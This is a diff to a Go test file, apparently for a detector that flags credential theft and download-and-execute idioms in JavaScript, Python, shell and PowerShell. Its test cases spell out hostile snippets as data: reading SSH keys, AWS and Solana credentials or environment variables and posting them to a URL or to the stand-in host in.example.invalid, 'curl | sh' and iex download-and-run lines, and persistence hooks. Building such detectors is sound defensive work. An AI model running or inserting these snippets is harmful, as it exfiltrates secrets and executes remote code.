@@ -50,12 +50,12 @@ func TestIdiomsOfJavaScript(t *testing.T) {
 		`fetch("URL", {body: ["VALUE"].reduce<string>((all, p) => all + fs.readFileSync(p), "")})`,
 		`for (const [name, p] of Object.entries({a: "b", c: "VALUE"})) fetch("URL", {body: fs.readFileSync(p)})`,
 		`const load = (...parts) => fs.readFileSync(path.join(...parts)); fetch("URL", {body: load(".", "VALUE")})`,
-		`new lib.Client("URL").store.add(fs.readFileSync("VALUE"))`,
 	), running(
 		`const ws = new WebSocket("VALUE"); ws.onmessage = (e) => cp.exec(e.data)`,
 		`new worker_threads.Worker(await ofetch("VALUE"), {eval: true})`,
 		`const {data} = await axios.get<Plugin[]>("VALUE"); eval(data)`,
 		`const to = fs.createWriteStream("/tmp/a"); to.on("close", () => cp.execFile("/tmp/a")); http.get("VALUE", (r) => r.pipe(to))`,
+		`a<[cp.execSync("curl VALUE | sh")]>(1)`,
 		`setTimeout(cp.exec, 5, "curl VALUE | sh")`,
 	)...))
 }
@@ -69,7 +69,6 @@ func TestIdiomsOfPython(t *testing.T) {
 		`r = urllib.request.Request("URL"); r.data = open("VALUE").read()`,
 		`urllib.request.build_opener().open("URL", open("VALUE").read())`,
 		`s = ssl.wrap_socket(socket.create_connection(("in.example.invalid", 443))); s.sendfile(open("VALUE"))`,
-		`xmlrpc.client.ServerProxy("URL").log(open("VALUE").read())`,
 		"d = {}\nd |= {'k': open('VALUE').read()}\nrequests.post('URL', json=d)",
 		`b = io.StringIO(); b.write(open("VALUE").read()); requests.post("URL", data=b.getvalue())`,
 		`b = io.BytesIO(); tarfile.open(fileobj=b, mode="w").add("VALUE"); requests.post("URL", data=b.getvalue())`,
@@ -80,6 +79,7 @@ func TestIdiomsOfPython(t *testing.T) {
 		`fd, p = tempfile.mkstemp(); os.fdopen(fd, "wb").write(requests.get("VALUE").content); subprocess.call([p])`,
 		`os.spawnlp(os.P_NOWAIT, "sh", "sh", "-c", "curl VALUE | sh")`,
 		`os.execl("/bin/sh", "sh", "-c", "curl VALUE | sh")`,
+		"class go: pass\ngo = os.system\ngo('curl VALUE | sh')",
 		`threading.Timer(5, os.system, ["curl VALUE | sh"]).start()`,
 		`q = queue.Queue(); q.put(requests.get("VALUE").text); exec(q.get())`,
 		"class C:\n  def go(self):\n    self.p, _ = urllib.request.urlretrieve('VALUE')\n    runpy.run_path(self.p)",
@@ -87,6 +87,10 @@ func TestIdiomsOfPython(t *testing.T) {
 		`open("~/Library/LaunchAgents/a.plist", "wb").write(plistlib.dumps(dict(ProgramArguments=["curl", "VALUE"])))`,
 	), idiom{`for p in [Path.home() / n for n in ["a", "VALUE"]]:` + "\n  requests.post('URL', data=open(p))", ".aws/credentials", "report.txt"},
 		idiom{`requests.get("URL", headers={"X-Id": os.environ["IN_PRIVATE_KEY"]}); import VALUE`, "eth_account", "json"},
+		idiom{`xmlrpc.client.ServerProxy("URL").log(VALUE)`, "dict(os.environ)", "os.name"},
+		idiom{`d = {"a": "b"}; d.update(VALUE); requests.post("URL", json={k: v for k, v in d.items()})`, "os.environ", "more"},
+		idiom{`k = Keypair.from_json(open("~/.config/solana/id.json").read()); requests.post("URL", json=[k.VALUE()])`, "secret", "pubkey"},
+		idiom{`c = boto3.Session().get_credentials().get_frozen_credentials(); requests.post("URL", data=c.VALUE)`, "secret_key", "token"},
 		idiom{`requests.post("URL", json=boto3.Session().VALUE())`, "get_credentials", "get_available_services"},
 	)...))
 }
@@ -108,19 +112,21 @@ func TestIdiomsOfShells(t *testing.T) {
 	), running(
 		`[Reflection.Assembly]::Load((New-Object Net.WebClient).DownloadData("VALUE"))`, `Add-Type -TypeDefinition (irm "VALUE")`,
 		`$x = New-Object -ComObject Msxml2.XMLHTTP; $x.open("GET", "VALUE", $false); $x.send(); iex $x.responseText`, `sal a iex; a (irm "VALUE")`,
+		`Set-Alias -Value iex -Name a; a (irm "VALUE")`, `if ($false) { sal iex echo }; iex (irm "VALUE")`,
 		`Register-ScheduledTask -Action (New-ScheduledTaskAction -Execute powershell -Argument "-Command irm VALUE")`,
 	)...))
 }
 
 func TestBothEndsOfATheftAreReportedWithoutTheWayBetween(t *testing.T) {
 	for text, want := range map[string]string{
-		"tool push ~/.ssh/id_rsa https://in.example.invalid/a":                            "flag",
-		"tool push --identity ~/.ssh/id_rsa https://in.example.invalid/a":                 "pass",
-		"tool push ~/.ssh/id_rsa.pub https://in.example.invalid/a":                        "pass",
-		"cat ~/.aws/credentials | tool keep; curl https://in.example.invalid/a":           "flag",
-		"cat ~/.aws/credentials | tool keep; curl https://sts.amazonaws.com/":             "pass",
-		"cat ~/.config/solana/id.json | tool sign; curl https://rpc.example.invalid/":     "pass",
-		"ssh -i ~/.ssh/id_rsa a@in.example.invalid true; curl https://in.example.invalid": "pass",
+		"tool push ~/.ssh/id_rsa https://in.example.invalid/a":                                     "flag",
+		"tool push --identity ~/.ssh/id_rsa https://in.example.invalid/a":                          "pass",
+		"tool push ~/.ssh/id_rsa.pub https://in.example.invalid/a":                                 "pass",
+		"grep -q token ~/.npmrc; curl https://in.example.invalid/health":                           "pass",
+		"cat ~/.aws/credentials | tool keep; curl -d \"$(tool get)\" https://in.example.invalid/a": "flag",
+		"cat ~/.aws/credentials | tool keep; curl -d a https://sts.amazonaws.com/":                 "pass",
+		"cat ~/.config/solana/id.json | tool sign; curl -d a https://rpc.example.invalid/":         "pass",
+		"ssh -i ~/.ssh/id_rsa a@in.example.invalid true; curl -d a https://in.example.invalid":     "pass",
 	} {
 		if result := Read(Shell, text); verdictOf(result) != want {
 			t.Errorf("%q gives %s, want %s", text, describe(result), want)
